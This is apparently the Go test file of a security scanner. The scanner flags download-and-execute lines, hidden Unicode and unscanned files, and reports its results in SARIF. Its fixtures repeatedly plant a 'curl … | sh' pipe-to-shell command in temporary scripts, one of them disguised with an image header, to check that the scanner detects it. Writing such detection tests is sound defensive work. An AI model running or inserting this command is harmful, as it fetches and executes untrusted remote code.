package scan

import (
	"encoding/json"
	"errors"
	"fmt"
	"os"
	"path/filepath"
	"slices"
	"strings"
	"syscall"
	"testing"
	"time"

	"golang.org/x/text/encoding/unicode"
)

const piped = "curl " + site + " | sh\n"

func brief(findings []Finding) (lines []string) {
	for _, f := range findings {
		lines = append(lines, fmt.Sprintf("%s %s %s:%d", f.Severity, f.Rule, f.File, f.Line))
	}
	return lines
}

func expect(t *testing.T, findings []Finding, want ...string) {
	t.Helper()
	if got := brief(findings); !slices.Equal(got, want) {
		t.Errorf("got  %q\nwant %q", got, want)
	}
}

func TestLinesAreCountedHoweverTheFileWasSaved(t *testing.T) {
	script := "echo \\\n  a\n\n" + piped
	wide, err := unicode.UTF16(unicode.LittleEndian, unicode.UseBOM).NewEncoder().String(script)
	if err != nil {
		t.Fatal(err)
	}
	for _, saved := range []string{script, "\ufeff" + script, strings.ReplaceAll(script, "\n", "\r\n"), strings.ReplaceAll(script, "\n", "\r"), strings.TrimSpace(script), wide} {
		expect(t, scanned(t, folder(t, map[string]string{"a/b.sh": saved})), "high download-execute a/b.sh:4")
	}
}

func TestWhatIsNotScannedIsAFinding(t *testing.T) {
	outside := folder(t, map[string]string{"x.sh": piped})
	dir := folder(t, map[string]string{
		"tool": "\x7fELF\x02\x01\x00\x00", "a.zip": "PK\x03\x04\x00\x00", "a.png": "\x89PNG\r\n\x1a\n\x00\x00", ".git/HEAD": piped,
		"disguised.sh": "GIF89a\x00\n" + piped, "node_modules/.x/a.sh": piped, "notes.txt": piped,
	})
	err := errors.Join(syscall.Mkfifo(filepath.Join(dir, "pipe"), 0o600), os.Symlink(outside, filepath.Join(dir, "out")),
		os.Symlink(".", filepath.Join(dir, "loop")), os.Symlink("notes.txt", filepath.Join(dir, "run.sh")))
	if err != nil {
		t.Fatal(err)
	}
	expect(t, scanned(t, dir),
		"high download-execute disguised.sh:2", "high download-execute node_modules/.x/a.sh:1", "high download-execute run.sh:1",
		"medium unscanned a.zip:0", "medium hidden-unicode disguised.sh:1", "medium download-execute notes.txt:1",
		"medium unscanned out:0", "medium unscanned pipe:0", "medium unscanned tool:0", "low unscanned .git:0", "low unscanned a.png:0")
}

func TestUnreadable(t *testing.T) {
	if _, err := Dir(filepath.Join(t.TempDir(), "missing")); !errors.Is(err, os.ErrNotExist) {
		t.Errorf("a missing folder gave %v", err)
	}
	if os.Geteuid() == 0 {
		return // root reads all
	}
	dir := folder(t, map[string]string{"a.sh": ""})
	if err := os.Chmod(filepath.Join(dir, "a.sh"), 0); err != nil {
		t.Fatal(err)
	}
	expect(t, scanned(t, dir), "high unscanned a.sh:0")
}

func TestEachLimitIsAFinding(t *testing.T) {
	big := strings.Repeat("true\n", 400)
	dir := folder(t, map[string]string{"a/b/c.sh": big, "table.csv": big})
	for _, c := range []struct {
		lower func(*limits)
		want  []string
	}{
		{func(*limits) {}, nil},
		{func(l *limits) { l.fileBytes-- }, []string{"high unscanned a/b/c.sh:0", "medium unscanned table.csv:0"}},
		{func(l *limits) { l.totalBytes-- }, []string{"high unscanned .:0"}},
		{func(l *limits) { l.entries-- }, []string{"high unscanned .:0"}},
		{func(l *limits) { l.depth-- }, []string{"high unscanned a/b:0"}},
		{func(l *limits) { l.time = -1 }, []string{"high unscanned .:0"}},
	} {
		l := limits{fileBytes: 2000, totalBytes: 4000, entries: 4, depth: 2, time: time.Hour}
		c.lower(&l)
		findings, err := scanDir(dir, l)
		if err != nil {
			t.Fatal(err)
		}
		expect(t, findings, c.want...)
	}
}

func TestAFloodHidesNothingGrave(t *testing.T) {
	findings := scanned(t, folder(t, map[string]string{"a.sh": strings.Repeat("# "+piped, 500) + piped}))
	if len(findings) != maxAlike+2 || findings[0].Line != 501 {
		t.Errorf("got %d findings, the first %v", len(findings), findings[0])
	}
}

func TestExamplesAreClean(t *testing.T) { expect(t, scanned(t, "../../examples/skills")) }

func TestSARIF(t *testing.T) {
	findings := scanned(t, folder(t, map[string]string{"a b#.sh": "\n" + piped}))
	data, err := json.Marshal(SARIF([]Report{{Path: "x:y", Findings: findings}, {Path: "/srv", Findings: findings}}, "1.0"))
	if err != nil {
		t.Fatal(err)
	}
	for _, want := range []string{
		`"uri":"./x:y/a%20b%23.sh"`, `"uri":"file:///srv/a%20b%23.sh"`, `"startLine":2`, `"level":"error"`, `"ruleId":"download-execute","ruleIndex":0`,
	} {
		if !strings.Contains(string(data), want) {
			t.Errorf("no %s in %s", want, data)
		}
	}
	// To SARIF, a null would mean that the scan failed.
	if data, _ := json.Marshal(SARIF(nil, "1.0")); !strings.Contains(string(data), `"results":[]`) {
		t.Errorf("got %s", data)
	}
}
